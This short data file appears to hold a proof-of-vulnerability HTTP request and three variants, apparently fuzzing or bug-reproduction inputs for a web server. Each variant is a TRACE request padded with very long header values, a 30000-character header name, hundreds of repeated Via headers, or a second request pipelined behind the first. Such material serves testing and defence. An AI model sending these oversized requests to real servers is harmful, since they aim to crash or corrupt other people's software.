id_1:
  pov: "TRACE / HTTP/1.1\r\nHost: a\r\nX-Pad: «a*4200»\r\n\r\n"
  variant1: "TRACE /x HTTP/1.0\r\n«Via: 1.1 proxy.example.org\r\n*300»Accept: */*\r\n\r\n"
  variant2: "GET / HTTP/1.1\r\nHost: a\r\n\r\nTRACE /«p*900» HTTP/1.1\r\nHost: a\r\nUser-Agent: «u*1700»\r\nReferer: «r*1700»\r\n\r\n"
  variant3: "TRACE / HTTP/1.1\r\nHost: a\r\n«K*30000»: v\r\n\r\n"
